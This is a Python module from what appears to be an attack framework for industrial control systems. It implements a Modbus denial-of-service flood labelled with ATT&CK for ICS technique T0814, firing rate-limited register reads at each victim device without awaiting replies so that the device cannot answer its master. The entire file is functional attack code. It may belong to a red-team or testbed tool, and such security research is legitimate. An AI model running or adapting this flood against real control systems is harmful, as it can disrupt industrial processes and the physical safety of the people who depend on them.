"""Keep a Modbus device too busy to answer its master."""

import asyncio
from contextlib import suppress

from attacks.effects import starved
from attacks.frames import modbus_read
from attacks.interface import Attack, Device, Effect, Foothold, Observations, Rate, Stream


class ModbusFlood(Attack):
    """Send well-formed reads, without waiting for answers, faster than the device serves them."""

    label = "dos"
    technique = "T0814"

    rate: Rate = 500

    @staticmethod
    def can_target(device: Device) -> bool:
        return device.protocol == "modbus"

    async def run(self, foothold: Foothold) -> None:
        await asyncio.gather(*(self._flood(foothold, victim) for victim in foothold.victims))

    async def _flood(self, foothold: Foothold, victim: Device) -> None:
        async def discard(stream: Stream) -> None:
            with suppress(OSError):
                while True:
                    await stream.read()

        points = foothold.points(victim)
        with suppress(OSError):
            async with foothold.connect(victim, foothold.port(victim)) as stream:
                discarding = asyncio.create_task(discard(stream))
                async for count in foothold.ticks(self.rate / len(foothold.victims)):
                    stream.write(modbus_read(count, 4, 0, points.register_count, points.unit))
                discarding.cancel()

    def effect(self, seen: Observations) -> Effect:
        return starved(seen)
